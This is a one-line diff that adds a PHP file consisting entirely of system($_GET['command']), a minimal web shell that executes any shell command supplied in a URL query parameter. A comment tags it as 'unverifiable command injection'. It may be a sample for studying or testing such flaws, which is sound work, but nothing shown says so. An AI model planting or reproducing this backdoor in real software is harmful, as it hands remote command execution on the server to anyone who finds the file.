@@ -1,0 +1,1 @@
+<?php system($_GET['command']); // => unverifiable command injection
